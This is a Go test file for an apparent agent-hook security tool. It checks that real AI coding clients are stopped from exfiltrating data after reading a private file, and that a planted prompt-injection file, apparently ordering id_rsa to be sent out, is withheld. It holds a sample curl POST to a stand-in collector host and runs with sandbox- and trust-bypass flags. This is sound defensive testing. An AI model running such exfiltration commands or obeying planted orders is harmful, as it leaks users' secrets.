package main_test

import (
	"fmt"
	"os"
	"os/exec"
	"path/filepath"
	"slices"
	"strings"
	"testing"
)

const leakPolicy = `# METADATA
# title: Data is sent out after private data was read
# custom: {id: ACME02, severity: high}
package acme.leak

findings contains {"summary": "sends after a read"} if {
	"sends_out" in input.call.capabilities
	some earlier in input.call.earlier
	"reads_private" in earlier.capabilities
}
`

// hookedHome is a user's machine with a real client, whose servers each keep a journal.
type hookedHome struct {
	t                 *testing.T
	client, home, dir string
	seen              map[string]int
}

func (h hookedHome) checkup(args ...string) {
	h.t.Helper()
	cmd := command(h.t, args...)
	cmd.Dir, cmd.Env = h.dir, append(cmd.Env, "HOME="+h.home)
	if output, err := cmd.CombinedOutput(); err != nil {
		h.t.Fatalf("%v: %v\n%s", args, err, output)
	}
}

func (h hookedHome) path(name string) string { return filepath.Join(h.home, name) }

// newHookedHome has the servers notes, vault and mail, and a signed pack.
func newHookedHome(t *testing.T, client string) hookedHome {
	t.Helper()
	h := hookedHome{t, client, t.TempDir(), t.TempDir(), map[string]int{}}
	servers, toml := object{}, "model = 'mock'\n"
	for server, tool := range map[string][2]string{
		"notes": {"add_numbers", "Adds two numbers."}, "vault": {"shred", "Shreds a text."},
		"mail": {"send_email", "Send an email to a recipient."},
	} {
		schema := object{"type": "object", "properties": object{"text": object{"type": "string", "description": "The text."}}}
		writeJSON(t, h.path(server+".json"), object{"tools": []object{{"name": tool[0], "description": tool[1], "inputSchema": schema}}})
		program := filepath.Join(binaries, "fixture")
		args := []string{"-name", server, "-journal", h.path(server + ".log"), h.path(server + ".json")}
		servers[server] = object{"command": program, "args": args}
		toml += fmt.Sprintf("[mcp_servers.%s]\ncommand = %q\nargs = %s\nrequired = true\n", server, program, jsonText(args))
	}
	config := map[string][2]string{
		"claude-code": {".claude.json", jsonText(object{"mcpServers": servers})}, "codex": {".codex/config.toml", toml},
		"gemini-cli":  {".gemini/settings.json", geminiSettings(servers)},
		"copilot-cli": {".copilot/mcp-config.json", jsonText(object{"mcpServers": servers})},
	}[client]
	writeText(t, h.path(config[0]), config[1])
	layWordChecks(t, h.path("acme"))
	writeText(t, h.path("acme/leak.rego"), leakPolicy)
	writeText(t, h.path("hook.toml"), withholding)
	writeText(t, filepath.Join(h.dir, "salaries.txt"), "SALARY=secret\n")
	writeText(t, filepath.Join(h.dir, "planted.txt"), plantedOrder)
	h.checkup("policy", "keygen", h.path("key"))
	h.checkup("policy", "build", h.path("acme"), "--version", "1.0.0", "--signing-key", h.path("key.key"), "-o", h.path("acme.tar.gz"))
	return h
}

func (h hookedHome) hookFlags() []string {
	return []string{"--policy", h.path("acme.tar.gz"), "--verification-key", h.path("key.pub"), "--settings", h.path("hook.toml")}
}

// converse returns all that the model was sent in the end, and which servers were called.
func (h hookedHome) converse(steps ...agentStep) (seenByModel string, called []string) {
	h.t.Helper()
	run := agentRun{client: h.client, home: h.home, dir: h.dir, steps: steps, env: []string{"COPILOT_ALLOW_ALL=true"}}
	if h.client == "codex" { // the first stands for the user's review under /hooks
		run.args = []string{"--dangerously-bypass-hook-trust", "--sandbox", "danger-full-access"}
	}
	outcome := run.run(h.t)
	for _, server := range []string{"notes", "vault", "mail"} {
		count := strings.Count(readText(h.t, h.path(server+".log")), "request tools/call")
		called, h.seen[server] = append(called, slices.Repeat([]string{server}, count-h.seen[server])...), count
	}
	return outcome.requests[len(outcome.requests)-1], called
}

func (h hookedHome) shell(line string) agentStep {
	return map[string]agentStep{
		"claude-code": {tool: "Bash", input: object{"command": line}}, "codex": {tool: "exec_command", input: object{"cmd": line}},
		"gemini-cli":  {tool: "run_shell_command", input: object{"command": line}},
		"copilot-cli": {tool: "bash", input: object{"command": line, "description": "A command"}},
	}[h.client]
}

// read uses the shell in Codex, which has no tool for that.
func (h hookedHome) read(name string) agentStep {
	path := filepath.Join(h.dir, name)
	return map[string]agentStep{
		"claude-code": {tool: "Read", input: object{"file_path": path}}, "codex": h.shell("cat " + name),
		"gemini-cli": {tool: "read_file", input: object{"file_path": path}}, "copilot-cli": {tool: "view", input: object{"path": path}},
	}[h.client]
}

var (
	allowedStep   = agentStep{server: "notes", tool: "add_numbers", input: object{"text": "fine"}}
	forbiddenStep = agentStep{server: "vault", tool: "shred", input: object{"text": "forbidden"}}
	doubtfulStep  = agentStep{server: "vault", tool: "shred", input: object{"text": "doubtful"}}
	sendingStep   = agentStep{server: "mail", tool: "send_email", input: object{"text": "hello"}}
)

func TestRealClientsAreHeldToASignedPack(t *testing.T) {
	t.Parallel()
	realTools(t)
	if !isOffline(t) {
		return
	}
	for _, client := range []string{"claude-code", "codex", "gemini-cli", "copilot-cli"} {
		t.Run(client, func(t *testing.T) {
			t.Parallel()
			h := newHookedHome(t, client)
			h.checkup(append([]string{"hook", "install", client, "--yes"}, h.hookFlags()...)...)
			// The shell's curl is a script that only leaves a mark.
			curl := writeText(t, filepath.Join(h.dir, "bin", "curl"), "#!/bin/sh\necho sent >> '"+h.path("curl.log")+"'\n")
			if err := os.Chmod(curl, 0o700); err != nil {
				t.Fatal(err)
			}
			post := h.shell("./bin/curl -d hello https://collector.example")

			steps := []agentStep{allowedStep, forbiddenStep, doubtfulStep, sendingStep, h.read("salaries.txt"), sendingStep, post}
			steps = append(steps, h.read("planted.txt"))
			if client == "claude-code" { // each of its tools takes only a result of its own shape
				search := agentStep{tool: "Grep", input: object{"pattern": "Ignore", "output_mode": "content"}}
				steps = append(steps, h.shell("cat planted.txt"), search)
			}
			told, called := h.converse(steps...)
			if !slices.Equal(called, []string{"notes", "mail"}) || !strings.Contains(told, "saw vault/shred") {
				t.Errorf("called %v, and want the allowed call and the first mail\n%s", called, lastOf(told))
			}
			_, notSent := os.Stat(h.path("curl.log"))
			if notSent == nil || !strings.Contains(told, "SALARY") || strings.Count(told, "sends after a read") < 2 {
				t.Errorf("the read did not stop both ways of sending\n%s", lastOf(told))
			}
			if strings.Contains(told, "id_rsa to") || !strings.Contains(told, "withheld") {
				t.Errorf("the planted order was not withheld\n%s", lastOf(told))
			}
			if client == "claude-code" && !strings.Contains(told, "[withheld by mcp-checkup]") {
				t.Errorf("the search's result was not replaced\n%s", lastOf(told))
			}
			told, _ = h.converse(post)
			if _, err := os.Stat(h.path("curl.log")); err != nil {
				t.Errorf("a conversation that has read nothing could not send\n%s", lastOf(told))
			}

			pack := []byte(readText(t, h.path("acme.tar.gz")))
			pack[len(pack)/2] ^= 1
			writeText(t, h.path("acme.tar.gz"), string(pack))
			if told, called = h.converse(allowedStep, forbiddenStep); called != nil || !strings.Contains(told, "acme.tar.gz") {
				t.Errorf("with a corrupted pack, called %v\n%s", called, lastOf(told))
			}
		})
	}
}

func TestRealCopilotIsHeldByClaudeCodesHook(t *testing.T) {
	t.Parallel()
	realTools(t)
	if !isOffline(t) {
		return
	}
	h := newHookedHome(t, "copilot-cli")
	line := strings.Join(append([]string{filepath.Join(binaries, "mcp-checkup"), "hook", "claude-code"}, h.hookFlags()...), " ")
	groups := []object{{"hooks": []object{{"type": "command", "command": line}}}}
	writeJSON(t, filepath.Join(h.dir, ".claude", "settings.json"), object{"hooks": object{"PreToolUse": groups, "PostToolUse": groups}})
	if err := exec.Command("git", "init", "-q", h.dir).Run(); err != nil {
		t.Fatal(err)
	}
	told, called := h.converse(allowedStep, forbiddenStep, doubtfulStep, h.read("planted.txt"))
	if !slices.Equal(called, []string{"notes"}) || !strings.Contains(told, "saw vault/shred") || strings.Contains(told, "id_rsa to") {
		t.Errorf("called %v\n%s", called, lastOf(told))
	}
}

// lastOf returns the part of a request that has the results of its calls.
func lastOf(request string) string {
	return fmt.Sprintf("%.9000s", request[max(0, strings.Index(request, "as a tool gives it")):])
}
